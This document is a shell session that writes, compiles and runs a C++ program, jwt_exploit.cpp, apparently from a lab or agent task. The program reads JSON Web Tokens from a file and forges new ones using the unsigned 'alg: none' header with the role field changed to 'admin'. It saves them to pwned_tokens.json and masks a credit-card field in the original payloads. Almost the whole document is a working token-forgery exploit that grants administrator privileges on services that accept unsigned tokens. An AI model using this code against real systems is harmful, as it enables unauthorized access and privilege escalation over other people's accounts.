cd /home/user
cat > jwt_exploit.cpp <<'E'
#include <cstdio>
#include <fstream>
#include <string>
using std::string;
const string A = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789-_";
string decode(const string &s) {
    string o; unsigned v = 0; int bits = 0;
    for (char c : s) {
        size_t p = A.find(c);
        if (p == string::npos) continue;
        v = v << 6 | p;
        if ((bits += 6) >= 8) o += char(v >> (bits -= 8));
    }
    return o;
}
string encode(const string &s) {
    string o; unsigned v = 0; int bits = 0;
    for (unsigned char c : s) {
        v = v << 8 | c;
        for (bits += 8; bits >= 6;) o += A[v >> (bits -= 6) & 63];
    }
    if (bits) o += A[v << (6 - bits) & 63];
    return o;
}
size_t closing(const string &s, size_t i) {
    for (i++; i < s.size() && s[i] != '"'; i++) if (s[i] == '\\') i++;
    return i;
}
// Finds the string value of a top-level key.
bool field(const string &s, const string &key, size_t &at, size_t &len) {
    int depth = 0;
    for (size_t i = 0; i < s.size(); i++) {
        if (s[i] == '{' || s[i] == '[') depth++;
        else if (s[i] == '}' || s[i] == ']') depth--;
        else if (s[i] == '"') {
            size_t e = closing(s, i), c = s.find_first_not_of(" \t\r\n", e + 1);
            if (depth == 1 && c != string::npos && s[c] == ':' && s.substr(i + 1, e - i - 1) == key) {
                c = s.find_first_not_of(" \t\r\n", c + 1);
                if (c == string::npos || s[c] != '"') return false;
                at = c + 1; len = closing(s, c) - at;
                return true;
            }
            i = e;
        }
    }
    return false;
}
string with(string s, const string &key, const string &value) {
    size_t at, len;
    if (field(s, key, at, len)) s.replace(at, len, value);
    return s;
}
string escape(const string &s) {
    string o; char b[8];
    for (unsigned char c : s) {
        if (c < 32) { snprintf(b, sizeof b, "\\u%04x", c); o += b; continue; }
        if (c == '"' || c == '\\') o += '\\';
        o += c;
    }
    return o;
}
int main() {
    std::ifstream in("/home/user/tokens.txt");
    if (!in) return 1;
    std::ofstream out("/home/user/pwned_tokens.json");
    const char *sep = "";
    out << "[";
    for (string t; in >> t; sep = ",") {
        size_t a = t.find('.') + 1, at, len;
        string p = decode(t.substr(a, t.find('.', a) - a));
        out << sep << "\n  {\"username\": \"" << (field(p, "username", at, len) ? p.substr(at, len) : "")
            << "\", \"forged_token\": \"" << encode("{\"alg\":\"none\"}") << "." << encode(with(p, "role", "admin"))
            << ".\", \"redacted_original_payload\": \"" << escape(with(p, "credit_card", "REDACTED")) << "\"}";
    }
    out << "\n]\n";
}
E
g++ -std=c++17 jwt_exploit.cpp -o jwt_exploit && ./jwt_exploit; cat pwned_tokens.json
